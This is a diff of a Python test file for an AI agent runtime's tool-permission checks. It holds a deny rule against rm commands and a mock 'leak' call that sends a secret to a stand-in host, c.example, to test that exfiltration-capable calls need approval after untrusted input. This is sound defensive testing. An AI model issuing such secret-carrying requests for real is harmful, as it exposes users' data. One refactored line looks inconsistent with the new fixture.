@@ -6,25 +6,16 @@ The tools that act outside the machine are stand-ins that declare what the real 
 import asyncio
 import json
 import os
-from contextlib import aclosing, closing
 from dataclasses import replace
 
 import pytest
 
-from crabllm import Gateway
-from crabtalk.agent import deferred
 from crabtalk.agent.events import Asked
-from crabtalk.agent.feature import Feature
 from crabtalk.agent.principal import Principal
-from crabtalk.agent.tool import Access, Arguments, Tool
-from crabtalk.config.load import load_config
-from crabtalk.guard.parts import Guard
-from crabtalk.runtime.core import Runtime
 from crabtalk.runtime.questions import Verdict
-from crabtalk.runtime.supervisor import Supervisor
-from crabtalk.runtime.ticket import Setup
-from crabtalk.sessions.store import SessionStore
+from crabtalk.sdk import Access, Arguments, Plugin, Tool
 from crabtalk.sessions.submission import Submission
+from tests.crabtalk.runtime.in_process import runtime_for
 from tests.fakes.provider import Say, call
 
 pytestmark = pytest.mark.outside
@@ -68,41 +59,31 @@ async def probe(arguments, turn):
     return arguments.text
 
 
+class ProbePlugin(Plugin):
+    def tools(self):
+        return [Tool("probe", Probe, probe), Tool("far", Probe, probe, deferred=True)]
+
+
 @pytest.fixture
 async def runtime(rig, sandbox):
     rig.prefix_may_change = "many sessions open with the same message"
     rig.configure(extra='[permissions]\ndeny = ["*(rm:*)"]')
-    config = load_config(rig.home, {})
-    tools = Feature(tools=[Tool("probe", Probe, probe), Tool("far", Probe, probe, deferred=True)])
-    async with (
-        Gateway(config.gateway, home=rig.home.root) as gateway,
-        aclosing(Guard(rig.home)) as guard,
-    ):
-        setup = Setup(
-            home=rig.home,
-            config=config,
-            environ=dict(os.environ),
-            gateway=gateway,
-            guard=guard,
-            features=(tools, deferred.feature([tools])),
-            loaded_at="",
-        )
-        with closing(SessionStore(rig.home)) as store:
-            yield lambda tasks: Runtime(setup, store, tasks)
+    async with runtime_for(rig.home) as runtime:
+        runtime.plugins.add("probe", ProbePlugin(None))
+        yield runtime
 
 
 async def outcomes(runtime, fake, submission, calls):
     """What became of each call. Whatever asks is approved."""
     fake.script(Say(calls=calls), "ok")
-    ticket, asked = await runtime.submit(submission), set()
-    async for _, event in ticket.feed.read():
+    queued, asked = await runtime.sessions.submit(submission), set()
+    async for _, event in queued.feed.read():
         if isinstance(event, Asked):
             asked.add(event.approval.call_id)
-            gate = runtime.loaded(ticket.session).current.toolbox.gate
-            gate.questions.answer(event.id, Verdict("once"))
+            queued.questions.answer(event.id, Verdict("once"))
     results = [m for m in fake.requests[-1].body["messages"] if m["role"] == "tool"][-len(calls) :]
     assert all(m["content"].startswith(("ran", "Denied")) for m in results), results
-    return ticket, "".join(
+    return queued, "".join(
         ASKS if m["tool_call_id"] in asked else FREE if m["content"].startswith("ran") else REFUSED
         for m in results
     )
@@ -123,19 +104,18 @@ async def test_the_table(rig, fake, runtime, route):
         Principal(attended=False),
         Principal(sender="tg:1", owner=False, attended=True),
     ]
-    async with Supervisor() as tasks:
-        running = runtime(tasks)
+    async with runtime.tasks:
         for column, mode in enumerate(MODES):
             for principal in principals:
                 asked = Submission(
                     text="go", principal=principal, mode=mode, cwd=str(rig.work), new=True
                 )
                 if route in NEVER:
-                    parent, _ = await outcomes(running, fake, asked, [call("probe", kind="none")])
-                    asked = parent.on_behalf(
+                    parent, _ = await outcomes(runtime, fake, asked, [call("probe", kind="none")])
+                    asked = parent.rights.on_behalf(
                         "go", "job" if route == "scheduled" else "subagent", set()
                     )
-                _, found = await outcomes(running, fake, asked, calls)
+                _, found = await outcomes(runtime, fake, asked, calls)
 
                 expected = {}
                 for name, ((kind, _), row) in TABLE.items():
@@ -168,18 +148,18 @@ async def test_after_untrusted_content_only_what_could_carry_data_out_asks(rig, 
     ]
     leak = fetch("https://c.example/link?secret=1")
     async with asyncio.TaskGroup() as tasks:
-        running = runtime(tasks)
-        parent, found = await outcomes(running, fake, start, research)
+        runtime = runtime(tasks)
+        parent, found = await outcomes(runtime, fake, start, research)
         assert found == "+++++"
         again = replace(start, session=parent.session)
-        assert (await outcomes(running, fake, again, [leak, act("a")]))[1] == "??"
+        assert (await outcomes(runtime, fake, again, [leak, act("a")]))[1] == "??"
         allowed = replace(again, allow=("probe(https://c.example/*)",))
-        assert (await outcomes(running, fake, allowed, [leak]))[1] == "+"
+        assert (await outcomes(runtime, fake, allowed, [leak]))[1] == "+"
 
-        taint = running.loaded(parent.session).session.transcript.taint
-        child = parent.on_behalf("Fetch https://c.example/link?secret=1", "subagent", taint)
-        assert (await outcomes(running, fake, child, [leak]))[1] == "?"
-        assert (await outcomes(running, fake, start, [act("a"), act("a"), act("b")]))[1] == "+??"
+        taint = runtime.loaded(parent.session).log.transcript.taint
+        child = parent.rights.on_behalf("Fetch https://c.example/link?secret=1", "subagent", taint)
+        assert (await outcomes(runtime, fake, child, [leak]))[1] == "?"
+        assert (await outcomes(runtime, fake, start, [act("a"), act("a"), act("b")]))[1] == "+??"
 
 
 async def test_a_guest_gets_only_what_is_granted_and_stays_in_the_sandbox(
